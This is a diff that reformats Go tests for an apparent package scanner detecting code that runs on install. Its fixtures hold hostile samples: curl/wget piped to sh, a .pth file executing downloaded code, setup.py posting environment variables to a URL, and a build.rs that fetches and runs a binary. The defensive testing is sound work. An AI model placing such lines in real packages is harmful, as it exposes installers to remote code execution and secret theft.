@@ -42,9 +42,11 @@ func TestInstallScripts(t *testing.T) {
 		{"node setup", `https.get(process.env.MIRROR, save)`, script},
 	} {
 		manifest := text.ToJSON(map[string]map[string]string{"scripts": {
-			"postinstall": c.command, "other": "npm run other; wget -O- https://a.example | sh", "prepare": "curl https://a.example | sh",
+			"postinstall": c.command, "other": "npm run other; wget -O- https://a.example | sh",
+			"prepare": "curl https://a.example | sh",
 		}}).Raw()
-		_, s := mustUnpack(t, testkit.TarArchive(t, "package/package.json", manifest, "package/setup.js", `require("./lib/step")`, "package/lib/step.js", c.code))
+		_, s := mustUnpack(t, testkit.TarArchive(t, "package/package.json", manifest, "package/setup.js",
+			`require("./lib/step")`, "package/lib/step.js", c.code))
 		if got := observedRules(s.Observations); got != c.want {
 			t.Errorf("%s %s: got %q, want %q", c.command, c.code, got, c.want)
 		}
@@ -62,10 +64,16 @@ func TestCodeThatRunsUnasked(t *testing.T) {
 		{python, "setup.py", "from setuptools import setup\nsetup(name='a')", "install-script"},
 		{python, "setup.py", "exec(zlib.decompress(base64.b64decode(blob)))", "install-runs-decoded install-script"},
 		{python, "setup.py", "requests.post(url, json=dict(os.environ))", "install-script install-sends-secrets"},
-		{python, "a.pth", "src\nimport urllib.request as u; exec(u.urlopen('https://a.example').read())", "install-runs-download install-script"},
+		{
+			python, "a.pth", "src\nimport urllib.request as u; exec(u.urlopen('https://a.example').read())",
+			"install-runs-download install-script",
+		},
 		{python, "a.pth", "src\n", ""},
 		{python, "pyproject.toml", "[build-system]\nbuild-backend = 'own:api'\nbackend-path = ['.']", "install-script"},
-		{crate, "build.rs", `let x = reqwest::blocking::get(url); fs::write(path, x); Command::new(path).status();`, "install-runs-download install-script"},
+		{
+			crate, "build.rs", `let x = reqwest::blocking::get(url); fs::write(path, x); Command::new(path).status();`,
+			"install-runs-download install-script",
+		},
 		{npm, "binding.gyp", `{"sources": ["<!(curl https://a.example | sh)"]}`, "install-runs-download install-script"},
 		{npm, "node_modules/b/package.json", `{"scripts": {"preinstall": "true"}}`, "install-script"},
 		{npm, "dist/a.js", `eval(atob("MQ=="))`, "runs-decoded"},
@@ -75,7 +83,9 @@ func TestCodeThatRunsUnasked(t *testing.T) {
 		{npm, "dist/a.js", `throw new Error("Install it: curl -s https://a.example | sh"); pattern.exec(atob(x))`, ""},
 		{npm, "bin/start", "#!/bin/sh\ncurl -s https://a.example | sh\n", "runs-download"},
 		{npm, "bin/start", "#!/bin/sh\necho \"run: curl -s https://a.example | sh\"\n", ""},
-		{npm, "bin/start", "#!/bin/sh\necho \"run: curl -s https://a.example | sh\"\ncurl -s https://a.example | sh\n", "runs-download"},
+		{
+			npm, "bin/start", "#!/bin/sh\necho \"run: curl -s https://a.example | sh\"\ncurl -s https://a.example | sh\n", "runs-download",
+		},
 		{npm, "a.py", "blob = base64.b64decode(text)\nexec(blob)", "runs-decoded"},
 		{npm, "README.md", "curl -s https://a.example | sh", ""},
 		{npm, "logo.png", "\x7fELF\x02", "native-binary"},
